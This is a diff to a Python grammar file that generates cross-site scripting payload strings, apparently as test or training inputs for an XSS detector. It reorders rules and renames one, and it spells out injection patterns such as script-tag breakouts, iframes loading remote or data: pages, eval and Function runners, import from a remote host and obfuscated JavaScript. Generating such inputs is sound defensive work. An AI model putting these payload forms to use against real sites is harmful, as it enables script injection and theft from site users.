@@ -21,9 +21,10 @@ def _with_each_quote(rule: str) -> str:
 RULES = {
     "xss": """
         «breakout?»«markup»¦«breakout?»«markup»¦«breakout?»«markup»¦«breakout?»«script_tag»
-        «in_attribute»¦«in_script»¦«in_script»¦«script_url»¦«bare_script»
-        «lead?»«quote»>«defacement»¦«breakout?»«xss_element»¦«breakout?»«xss_element»
-        «lead?»«mark»«dialog»(«number»)«script_tail?»¦«number?»«dialog»(«number»)¦«obscure»«script_tail?»¦«breakout?»«styled»¦«breakout?»«markup»
+        «in_attribute»¦«in_script»¦«in_script»¦«script_url»¦«bare_script»¦«breakout?»«xss_element»
+        «lead?»«quote»>«defacement»¦«breakout?»«xss_element»¦«number?»«dialog»(«number»)
+        «lead?»«mark»«dialog»(«number»)«script_tail?»¦«obscure»«script_tail?»¦«breakout?»«styled»
+        «breakout?»«markup»
     """,
     "quote": "'¦\"",
     "breakout": """
@@ -88,9 +89,9 @@ RULES = {
     # Editors embed videos and maps too, so a frame counts only in a form that they never write.
     "xss_embed": """
         «lead?»«quote»><«embedder»«gap»src=«remote»«tag_end»¦<base«gap»href=«remote»«tag_end»
-        <«embedder»«gap»src=data:text/html,«script_tag»«tag_end»¦<«embedder»«gap»src=//«host»«tag_end»
+        <«embedder»«gap»src=data:text/html,«script_tag»«tag_end»
+        <«embedder»«gap»src=//«host»«tag_end»¦<«embedder» src=//«host»/«word».html <
         <object«gap»data="data:text/html;base64,«xss_base64_page»"«tag_end»
-        <«embedder» src=//«host»/«word».html <
         <embed src="//«host»/«word».swf" allowscriptaccess="always"«tag_end»
     """,
     "embedder": "iframe¦iframe¦embed¦frame",
@@ -145,14 +146,14 @@ RULES = {
         «dialog»(«argument»)¦«dialog»(«argument»)¦«dialog»(«argument»)¦«dialog»`«number»`
         («dialog»)(«argument»)¦«global».«dialog»(«argument»)¦«dialog».call(null,«argument»)
         «global»['«dialog»'](«argument»)¦«global»["«letters»"+"«letters»"](«secret»)
-        [«number»].«mapper»(«dialog»)¦«dialog»?.(«argument»)¦«runner»(«code»)¦«runner»(«code»)
-        Function(«code»)()¦import('//«host»')¦document.write(«argument»)
-        []["filter"]["constructor"](«code»)()¦onerror=«dialog»;throw «number»
-        «obscure»¦«dialog»`«number?»`¦[«dialog»][0](«argument»)¦eval(«letter»+«letter»)
+        [«number»].«mapper»(«dialog»)¦«dialog»?.(«argument»)¦«runner»(«js_source»)
+        «runner»(«js_source»)¦Function(«js_source»)()¦import('//«host»')¦document.write(«argument»)
+        []["filter"]["constructor"](«js_source»)()¦onerror=«dialog»;throw «number»¦«obscure»
+        «dialog»`«number?»`¦[«dialog»][0](«argument»)¦eval(«letter»+«letter»)
     """,
     "mapper": "map¦find¦forEach¦some¦filter",
     "runner": "eval¦eval¦setTimeout¦setInterval",
-    "code": """
+    "js_source": """
         atob('«xss_base64_script»')¦name¦location.hash.slice(1)
         String.fromCharCode(«number»,«number»,«number»)¦'«dialog»(«number»)'
         "«letters»"+"«letters»(«number»)"¦unescape("«letters»")
@@ -179,7 +180,8 @@ RULES = {
         «global»['«letters»'+'«letters»'](«global»['«letters»'+'«letters»']['«letters»'+'«letter»'])
         «global»[«xss_split_name»](«argument»)¦«global»[8680439..toString(30)](«argument»)
         «global»[«riddle»+«riddle»](«riddle»)¦[][«riddle»+«riddle»][«riddle»](«argument»)()
-        «global»[/«letters»/.source+/«letters»/.source](«number»)¦«global»[«number»..toString(30)](1)
+        «global»[/«letters»/.source+/«letters»/.source](«number»)
+        «global»[«number»..toString(30)](1)
     """,
     "riddle": """
         (![]+[])[+!+[]]¦(!![]+[])[+[]]¦([][[]]+[])[!+[]+!+[]]¦({}+[])[+!![]]¦«riddle»+«riddle»
